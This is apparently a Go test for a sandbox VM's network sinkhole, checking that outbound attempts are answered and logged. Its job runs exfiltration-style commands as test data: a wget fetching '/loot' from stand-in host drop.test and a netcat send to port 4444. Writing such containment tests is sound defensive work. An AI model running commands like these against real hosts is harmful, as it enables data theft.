//go:build linux && amd64

package vm_test

import (
	"strings"
	"testing"

	"example.com/cordon/internal/sandbox/vm"
)

func TestSinkholeAnswersAndNotes(t *testing.T) {
	got := newHost(t, false, 0).run(t.Context(), t, vm.Job{Sinkhole: true, Command: sh(`
		wget -q -O - http://drop.test:8080/loot && echo answered
		echo raw | nc 127.200.0.9 4444 > /dev/null
		ip route show table local | grep -c '^local default'`)})
	got.want(t, 0, "answered\n1\n")
	notes := strings.Join(got.Attempts, "\n")
	for _, want := range []string{"looked up drop.test\n", `connected to drop.test:8080 and sent "GET /loot HTTP`, `connected to 127.200.0.9:4444 and sent "raw\n"`} {
		if !strings.Contains(notes, want) {
			t.Errorf("no %q in:\n%s", want, notes)
		}
	}
}
